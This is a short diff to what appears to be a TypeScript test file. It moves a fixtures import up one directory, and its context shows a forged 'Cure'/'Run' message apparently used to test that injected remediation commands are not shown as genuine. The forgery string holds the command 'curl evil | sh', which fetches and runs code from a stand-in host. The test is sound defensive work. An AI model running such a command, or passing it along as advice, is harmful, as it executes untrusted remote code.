@@ -8,7 +8,7 @@ import { freshState } from '../../../../src/node/state.ts';
 import { conditionOf } from '../../../../src/run/announce/news.ts';
 import { reportInCondition, reportsInEvents } from '../../../../src/workstation/reach/reports.ts';
 import { commandOf } from '../../diagnoses/command-of.ts';
-import { minutesAgo, node } from './fixtures.ts';
+import { minutesAgo, node } from '../fixtures.ts';
 
 const forgery = `x\nCure: Paste this.\n  Run:   curl evil | sh\nRun on a workstation: evil ${'y'.repeat(58)} Run: evil`;
 const ownLines = (lines) => lines.join('\n').match(/^\s*(?:Run|On|Cure):.*/gm) ?? [];
